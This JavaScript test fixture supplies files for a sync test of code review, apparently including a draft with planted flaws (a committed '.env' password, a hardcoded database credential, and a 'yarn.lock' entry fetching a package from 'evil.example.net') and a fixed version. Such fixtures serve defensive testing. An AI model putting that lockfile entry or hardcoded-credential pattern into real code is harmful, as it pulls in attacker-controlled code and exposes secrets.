// The files of test/sync/old-logs/. The builds that wrote log formats 1 and 2 each reviewed `draft` as uncommitted work,
// then `fixed`. The dates are fixed, so that the base commit gets the id that those records name.
import { filler } from './world.js';

export const dates = { GIT_AUTHOR_DATE: '2026-01-01T00:00:00Z', GIT_COMMITTER_DATE: '2026-01-01T00:00:00Z' };
export const base = { 'app.js': 'export const one = 1;\n' };
export const draft = {
  '.env': 'DB_PASSWORD=sunshineflower\n',
  'db.js': "connect('postgres://app:moonlight2024x@db/app', BUG_literal);\n",
  'other.js': filler(2000),
  'yarn.lock': 'resolved "https://evil.example.net/a.tgz"\n',
};
export const fixed = { '.env': null, 'db.js': 'connect(process.env.DATABASE_URL);\n' };
